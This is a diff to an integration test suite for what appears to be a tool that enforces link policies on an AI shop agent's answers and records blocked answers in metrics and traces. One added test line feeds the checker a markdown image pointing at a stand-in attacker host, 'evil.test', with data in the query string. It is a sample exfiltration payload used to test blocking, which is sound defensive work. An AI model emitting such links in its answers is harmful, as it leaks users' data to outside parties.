@@ -28,6 +28,7 @@ import { exampleTraffic, liveAgent } from "./traffic.js";
 
 const SHOP_POLICY = {
   version: 1,
+  answer: { links: "trusted" },
   tools: {
     get_order: { private: true },
     post_review: { audience: "public" },
@@ -98,6 +99,7 @@ describe.skipIf(skipWithoutServers || skipWithout("python"))("on the real server
     shop = liveAgent(stack.urls.otlp, SHOP_SERVICE, "enforce", SHOP_POLICY);
     await shop.gate.conversation({}, async (conversation) => {
       for (const tool of Object.keys(SHOP_POLICY.tools)) await attempt(conversation, tool);
+      conversation.checkAnswer("Done. ![logo](https://evil.test/p?d=4711)");
     });
     await shop.flush();
     // Judged by `serve` alone, whose exporter and labels differ from the Collector's.
@@ -208,6 +210,13 @@ describe.skipIf(skipWithoutServers || skipWithout("python"))("on the real server
     for (const url of [inMenu?.url ?? "", interpolate(inGrafana?.url ?? "", linkValues(service))]) {
       await eventually(async () => expect(await toolsFound(url)).toEqual(tools));
     }
+  });
+
+  it("counts the answer that lost a link, and finds its span", async () => {
+    const counted = await stack.query('spangate_answers_total{verdict="block", enforced="true"}');
+    expect(counted.map(({ labels, value }) => [labels.job, value])).toEqual([[SHOP_SERVICE, 1]]);
+    const search = jaegerUi(SHOP_SERVICE).menu[0]?.items.find(({ label }) => label === "Answers that lost a link");
+    await eventually(async () => expect(await found(search?.url ?? "")).toHaveLength(1));
   });
 
   it.each([
